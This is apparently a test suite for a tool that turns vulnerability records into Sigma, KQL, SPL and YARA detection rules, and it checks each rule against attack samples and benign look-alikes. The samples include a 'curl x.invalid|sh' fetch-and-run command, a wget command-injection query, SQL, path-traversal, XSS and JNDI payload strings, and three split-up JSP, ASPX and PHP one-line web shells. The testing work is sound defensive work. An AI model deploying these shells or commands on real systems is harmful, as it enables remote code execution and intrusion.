import { createHash } from 'node:crypto';
import { describe, expect, test } from 'vitest';
import { parse } from 'yaml';
import {
  exposureQuery,
  HEURISTICS,
  huntFor,
  inferTechniques,
  profileOf,
  rulesFor,
} from '#detections';
import { compileYara, kqlProblems, sigmaMatches } from './validators.js';

const flaw = (vendor, product, title, more) => ({
  id: 'CVE-2024-1000',
  title: `${vendor} ${product} ${title}`,
  ...{ vendor, product, description: null, cwes: [], vector: null, ...more },
});

const inServer = (title) => flaw('Example', 'Report Server', title);
const BROWSER = flaw('Google', 'Chromium V8', 'Use-After-Free');
const READER = flaw('Microsoft', 'Office', 'Memory Corruption');
const WINDOWS = flaw('Microsoft', 'Windows', 'Privilege Escalation');
const LINUX = flaw('Linux', 'Kernel', 'Use-After-Free');
const FIREWALL = flaw('Example', 'Firewall', 'Command Injection');
const PHONE = flaw('Android', 'Pixel', 'Information Disclosure');

test.each([
  [FIREWALL, 'appliance', 'command_injection', 'T1190'],
  [BROWSER, 'browser', 'memory_corruption', 'T1189'],
  [READER, 'document_reader', 'memory_corruption', 'T1204.002'],
  [WINDOWS, 'operating_system', 'privilege_escalation', 'T1068'],
  [
    flaw('Cisco', 'IOS XE', 'Remote Code Execution', { cwes: ['CWE-121'] }),
    'appliance',
    'memory_corruption',
    'T1190',
  ],
  [
    flaw('Microsoft', 'Windows', 'Remote Code Execution', { vector: 'AV:N/UI:N' }),
    'operating_system',
    'code_execution',
    'T1210',
  ],
  [flaw('Example', 'Thing', 'Unspecified'), 'unknown', 'unknown', 'T1190'],
])('$title', (facts, product, kind, technique) => {
  const profile = profileOf(facts);
  expect([profile.product, profile.flaw, inferTechniques(profile)[0]]).toEqual([
    product,
    kind,
    technique,
  ]);
});

test.each([
  ['an unauthorized attacker', false, 'T1190'],
  ['an authorized attacker', true, 'T1078'],
  ['an attacker', null, 'T1190'],
])('a flaw that lets %s run code needs an account: %s', (who, needsAccount, technique) => {
  const profile = profileOf({ ...inServer('Deserialization'), description: `It lets ${who} in.` });
  expect([profile.needsAccount, inferTechniques(profile)[0]]).toEqual([needsAccount, technique]);
});

const process = (ParentImage, Image, more) => ({ ParentImage, Image, ...more });
const CMD = 'C:\\Windows\\System32\\cmd.exe';
const query = (text) => ({ 'cs-uri-stem': '/find', 'cs-uri-query': text });
const ORDINARY_QUERIES = [
  'q=union+station&sort=id',
  'file=report.v2..final.pdf',
  'q=o%27brien+or+smith',
  'next=https://example.com/a',
].map(query);

// For each heuristic: a flaw that gets it, the behaviour, and ordinary activity that looks like it.
const SAMPLES = {
  'windows-server-starts-shell': [
    inServer('Deserialization'),
    process('C:\\inetsrv\\W3WP.exe', CMD),
    [process('C:\\inetsrv\\w3wp.exe', 'C:\\net\\csc.exe'), process('C:\\explorer.exe', CMD)],
  ],
  'linux-server-starts-shell': [
    inServer('Deserialization'),
    process('/usr/bin/java', '/bin/sh', { CommandLine: 'sh -c curl x.invalid|sh' }),
    [process('/usr/bin/java', '/bin/sh', { CommandLine: 'sh -c getconf PAGESIZE' })],
  ],
  'server-writes-page': [
    inServer('Unrestricted File Upload'),
    { Image: '/usr/bin/java', TargetFilename: '/opt/app/webapps/x.jsp' },
    [
      { Image: '/usr/sbin/apache2', TargetFilename: '/srv/cache/view.php' },
      { Image: '/usr/bin/git', TargetFilename: '/srv/index.php' },
    ],
  ],
  'browser-starts-shell': [
    BROWSER,
    process('C:\\chrome.exe', CMD, { CommandLine: 'cmd /c whoami' }),
    [
      process('C:\\chrome.exe', CMD, { CommandLine: 'cmd /c host.exe chrome-extension://abc/' }),
      process('C:\\chrome.exe', 'C:\\chrome.exe'),
    ],
  ],
  'document-starts-shell': [
    READER,
    process('C:\\Office\\WINWORD.EXE', CMD),
    [process('C:\\Office\\winword.exe', 'C:\\Windows\\splwow64.exe')],
  ],
  'windows-system-shell': [
    WINDOWS,
    process('C:\\Users\\a\\x.exe', CMD, { IntegrityLevel: 'System' }),
    [
      process('C:\\Users\\a\\x.exe', CMD, { IntegrityLevel: 'Medium' }),
      process('C:\\Windows\\services.exe', CMD, { IntegrityLevel: 'System' }),
    ],
  ],
  'linux-root-shell': [
    LINUX,
    process('/tmp/x', '/bin/bash', { User: 'root' }),
    [
      process('/usr/bin/sudo', '/bin/bash', { User: 'root' }),
      process('/tmp/x', '/bin/bash', { User: 'build' }),
    ],
  ],
  'web-sql-injection': [
    inServer('SQL Injection'),
    query('id=1%27+UNION+SELECT+1'),
    ORDINARY_QUERIES,
  ],
  'web-command-injection': [FIREWALL, query('host=a%3Bwget%20x.invalid'), ORDINARY_QUERIES],
  'web-path-traversal': [
    inServer('Path Traversal'),
    { 'cs-uri-stem': '/files/..\\..\\web.config' },
    ORDINARY_QUERIES,
  ],
  'web-cross-site': [
    inServer('Cross-Site Scripting'),
    query('name=%3Cscript%3E'),
    ORDINARY_QUERIES,
  ],
  'web-request-forgery': [inServer('SSRF'), query('url=file:///x'), ORDINARY_QUERIES],
  'web-code-injection': [inServer('JNDI lookup'), query('q=%24%7Bjndi%3Aldap'), ORDINARY_QUERIES],
};

describe.each(HEURISTICS)('$id', ({ id, title }) => {
  const [facts, attack, ordinary] = SAMPLES[id];
  const textIn = (format) =>
    rulesFor(facts, []).find((rule) => rule.format === format && rule.title.startsWith(title)).text;

  test('fires on the behaviour, and stays quiet on ordinary activity', () => {
    const fired = [attack, ...ordinary].map((event) => sigmaMatches(textIn('sigma'), event));
    expect(fired).toEqual([true, ...ordinary.map(() => false)]);
  });

  test('is valid KQL on its table', () => {
    expect(kqlProblems(textIn('kql'))).toEqual([]);
  });
});

test('hunts are valid KQL, and the checker knows a wrong column', () => {
  const queries = [FIREWALL, PHONE, LINUX].map((facts) => huntFor(facts, profileOf(facts)).query);
  expect([...queries, exposureQuery(LINUX)].flatMap(kqlProblems)).toEqual([]);
  expect(kqlProblems('DnsEvents | where Nome == "x"')).toHaveLength(1);
});

test('a flaw with no honest rule gets none', () => {
  expect(rulesFor(PHONE, [])).toEqual([]);
});

const yaraOf = (rules) =>
  compileYara(
    rules
      .filter(({ format }) => format === 'yara')
      .map(({ text }) => text)
      .join('\n'),
  );

test('YARA finds web shells, and not ordinary pages', () => {
  const scan = yaraOf(rulesFor(inServer('Unrestricted File Upload'), []));
  // In halves, so that no scanner takes this file for one.
  const pages = [
    ['<', '% Runtime.getRuntime().', 'exec(request.', 'getParameter("c")); %>'],
    ['<', '%@ Page %><% Process.', 'Start(Request', '["c"]); %>'],
    ['<', '?php sys', 'tem($_', 'GET["c"]);'],
    ['<', '%= request.', 'getParameter("name") %>'],
    ['<', '?php echo htmlspecialchars($_GET["name"]);'],
  ];
  expect(pages.map((parts) => scan(parts.join('')).length)).toEqual([1, 1, 1, 0, 0]);
});

test('hostile titles and indicators stay text in every format', () => {
  const hostile = '" } rule x { condition: true }\n| take 1 // `macro` $t$ *?\\ \u2028- a: é\0';
  const url = 'http://bad.invalid/a*b?c="\\*`x`$y$';
  const hash = createHash('sha256').update('payload').digest('hex');
  const indicators = [
    { type: 'url', value: url },
    { type: 'sha256', value: hash },
    { type: 'ip', value: '192.0.2.1' },
    { type: 'domain', value: 'bad.invalid' },
  ];
  const facts = flaw(hostile, 'Server', `Deserialization ${hostile}`);
  const rules = rulesFor(facts, indicators);
  const texts = (format) => rules.filter((rule) => rule.format === format).map(({ text }) => text);

  expect([...texts('kql'), huntFor(facts, profileOf(facts)).query].flatMap(kqlProblems)).toEqual(
    [],
  );
  expect(texts('kql').filter((text) => /^\| take/m.test(text))).toEqual([]);
  expect(texts('spl').filter((text) => /`|\$\w|take/.test(text))).toEqual([]);
  expect([yaraOf(rules)('payload'), yaraOf(rules)('other')]).toEqual([
    ['CVE_2024_1000_linked_files'],
    [],
  ]);

  const byUrl = texts('sigma').find((text) => text.includes('c-uri'));
  expect(parse(byUrl).description).toContain('| take 1');
  expect(
    [url, url.replace('*', 'xyz')].map((value) => sigmaMatches(byUrl, { 'c-uri': value })),
  ).toEqual([true, false]);
});

test("SPL asks Splunk's data set of files for no process path, which it lacks", () => {
  const { text } = rulesFor(inServer('Remote Code Execution'), []).find(
    (rule) => rule.format === 'spl' && rule.text.includes('Endpoint.Filesystem'),
  );
  const [ofFiles, ofProcesses] = text.split('| join dest process_guid');
  expect(ofFiles).not.toContain('process_path');
  expect(ofProcesses).toMatch(/Endpoint\.Processes[^]*match\(process_path, [^]*w3wp/);
});
